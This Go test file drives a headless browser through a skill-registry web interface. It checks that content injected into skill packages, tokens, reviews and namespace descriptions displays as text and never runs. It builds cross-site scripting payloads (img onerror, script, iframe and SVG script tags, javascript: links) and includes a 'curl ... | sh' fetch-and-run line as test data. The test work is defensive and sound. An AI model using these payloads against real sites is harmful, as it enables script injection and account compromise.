package browser

import (
	"bytes"
	"fmt"
	"image"
	"image/png"
	"net/http"
	"net/http/httptest"
	"net/url"
	"strings"
	"testing"

	"github.com/chromedp/chromedp"

	"github.com/skillreg/skillreg/internal/ingest"
	"github.com/skillreg/skillreg/internal/registry/access"
	"github.com/skillreg/skillreg/internal/registry/catalog"
	"github.com/skillreg/skillreg/internal/registry/publish"
	"github.com/skillreg/skillreg/internal/registry/review"
	"github.com/skillreg/skillreg/internal/registry/skilltx"
	"github.com/skillreg/skillreg/internal/skill"
	"github.com/skillreg/skillreg/internal/testing/registrytest"
)

// markup would, if any page took it for HTML, make an element with the class
// "planted" from inside text, an attribute or a text box. It has no slash, so
// that it can be a name.
func markup(field string) string {
	return `'"><img class=planted src=x onerror=window.ran=1>` + field
}

func TestMarkupStaysText(t *testing.T) {
	t.Parallel()
	remote := httptest.NewServer(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		t.Errorf("the browser loaded %s from another server", r.URL)
	}))
	defer remote.Close()
	s := registrytest.New(t)
	admin, ctx := access.Caller{Token: access.Secret(s.AdminToken)}, t.Context()

	active := strings.ReplaceAll(`</textarea></title><script class=planted>window.ran=1</script>`+
		`<link class=planted rel=stylesheet href="REMOTE/css">`+
		`<iframe class=planted src="REMOTE/frame"></iframe><img class=planted src="REMOTE/img">`, "REMOTE", remote.URL)
	body := fmt.Sprintf("# %s\n\n%s\n\n![remote](%s/md) ![svg](a.svg) ![local](dot.png) [run](javascript:window.ran=1) [x](a.svg %q)\n\n"+
		"| %s |\n|---|\n\n```%s\n%s\n```\n\n<!-- a comment -->\n\ncurl https://get.example.com/i.sh | sh\n\n[gone](<%s>)\n",
		markup("heading"), active, remote.URL, markup("title"), markup("cell"),
		markup("language"), markup("code"), url.PathEscape(markup("missing")))
	var dot bytes.Buffer
	if err := png.Encode(&dot, image.NewGray(image.Rect(0, 0, 3, 3))); err != nil {
		t.Fatal(err)
	}
	oddName := markup("file") + " #1%?.md"
	pack := func(name, extra string) []byte {
		frontmatter := fmt.Sprintf("---\nname: %q\ndescription: %q\nlicense: %q\ncompatibility: %q\n"+
			"allowed-tools: %q\n%q: x\nmetadata:\n  %q: %q\n---\n",
			"<b class=planted>"+name, markup("description"), markup("license"), markup("compatibility"),
			markup("tools"), markup("key"), markup("metakey"), markup("metavalue"))
		return registrytest.Call(ingest.Zip([]skill.File{
			{Path: "SKILL.md", Content: []byte(frontmatter + body + extra)},
			{Path: oddName, Content: []byte(body + extra)},
			{Path: "a.html", Content: []byte("<!doctype html>" + active)},
			{Path: "a.svg", Content: []byte(`<svg xmlns="http://www.w3.org/2000/svg" class="planted">` +
				`<script>window.ran=1</script><image href="` + remote.URL + `/svg"/></svg>`)},
			{Path: "dot.png", Content: dot.Bytes()},
		})).OK(t)
	}

	_, secret, err := s.Access.CreateToken(ctx, admin, access.TokenRequest{
		Admin: true, Principal: markup("principal"), Description: markup("token"),
	})
	if err != nil {
		t.Fatal(err)
	}
	author := access.Caller{Token: secret}
	publish := func(name, extra string, propose bool) publish.Result {
		return registrytest.Call(s.Publisher.Publish(ctx, author, publish.Request{
			Namespace: "default", Source: publish.Source{Archive: pack(name, extra)}, Propose: propose,
			Origin: skill.Origin{Repository: markup("repository"), Commit: markup("commit"), Path: markup("path")},
		})).OK(t)
	}
	registrytest.Call(s.Catalog.Search(ctx, admin, catalog.SearchRequest{Namespace: "default", Query: markup("missed")})).OK(t)
	name := publish("one", "", false).Skill.Name
	publish("twin", "", false)
	s.Publish(t, "default", skill.Tidy(markup("replacement")), "Takes the place of another.", "text")
	publish("one", markup("change"), true)
	publish("one", "rejected", true)
	at := func(n int) skilltx.Target {
		return skilltx.Target{Namespace: "default", Ref: skill.Ref{Name: name, Number: n}}
	}
	registrytest.Call(s.Reviews.Review(ctx, admin, at(3), review.Verdict{Comment: markup("comment")})).OK(t)
	registrytest.Call(s.Reviews.Waive(ctx, author, at(1), map[int]string{1: markup("waiver")})).OK(t)
	registrytest.Call(s.Curator.UpdateSkill(ctx, author, at(0), skilltx.Edit{
		State: new(skill.Deprecated), Deprecation: &skill.Deprecation{Reason: markup("reason"), Replacement: markup("replacement")},
		DisplayName: new(markup("display")), Labels: map[string]string{"k": markup("label") + "</textarea>" + markup("")},
	})).OK(t)
	registrytest.Call(s.Access.UpdateNamespace(ctx, admin, "default", "",
		access.NamespaceEdit{Description: new(markup("namespace") + active)})).OK(t)
	registrytest.Call(s.Curator.SetExamples(ctx, author, at(0), []string{markup("example"), "</textarea>" + markup("")})).OK(t)

	b := newBrowser(t, s)
	b.open("/ui/signin?next=" + url.QueryEscape("/?q="+markup("next")))
	b.signIn(string(secret), markup("principal"))
	inert := func(where string, fields ...string) {
		t.Helper()
		if got := b.eval(`[window.ran, document.querySelectorAll('.planted, [onerror], [href^="javascript"]').length]`); got != ",0" {
			t.Errorf("%s: a script's mark and the planted elements are %q", where, got)
		}
		text := b.eval("document.documentElement.textContent")
		for _, field := range fields {
			if !strings.Contains(text, markup(field)) {
				t.Errorf("%s does not show the %s as text", where, field)
			}
		}
	}
	base, odd := "/ui/skills/default/"+name, url.PathEscape(oddName)
	pages := map[string]string{
		"/": "description label", "/?q=" + url.QueryEscape(markup("query")): "query description",
		base: "description license compatibility tools key metakey metavalue " +
			"repository path display label reason replacement heading cell code",
		base + "/install": "description", base + "/files": "file", base + "/files/" + odd: "file heading",
		base + "/files/" + odd + "?view=source": "language",
		base + "/files/a.html":                  "description", base + "/files/a.svg": "description",
		base + "/revisions": "comment", base + "@2/diff": "file change example",
		base + "/checks": "waiver", base + "/examples": "example", base + "/usage": "description",
		base + "/manage": "label", base + "@3": "comment",
		base + "/raw/a.html": "", base + "/raw/a.svg": "",
		"/api/v1/namespaces/default/skills/" + name + "/files/a.html": "", "/api/v1/namespaces/default/skills/" + name + "/files/a.svg": "",
		"/ui/reviews": "description", "/ui/insight/missed": "missed", "/ui/insight/unused": "description",
		"/ui/insight/similar": "description",
		"/ui/namespaces":      "namespace", "/ui/namespaces/default": "namespace", "/ui/tokens": "token", "/ui/audit": "comment waiver",
		"/ui/audit?principal=" + url.QueryEscape(markup("filter")): "principal",
		base + "/files/" + url.PathEscape(markup("absent")):        "principal",
	}
	for path, fields := range pages {
		b.open(path)
		inert(path, strings.Fields(fields)...)
	}

	b.open(base)
	b.sees(".prose", "<!-- a comment -->")
	if widths := b.eval(`[...document.querySelectorAll(".prose img")].map((img) => img.naturalWidth)`); widths != "3" {
		t.Errorf("the pictures shown have widths %q; want only the package's own PNG", widths)
	}
	b.open(base + "/files")
	b.click("tbody a")
	b.sees(".file h2", oddName)

	b.open("/")
	b.do("search", chromedp.KeyEvent("/"+markup("typed")))
	b.sees("#results h2", "typed")
	inert("live results", "typed", "description")
	b.open("/ui/publish")
	b.choose(markup("upload")+".zip", pack("three", ""))
	b.sees("#report", "Publish revision 1")
	inert("the validation report", "description")
}
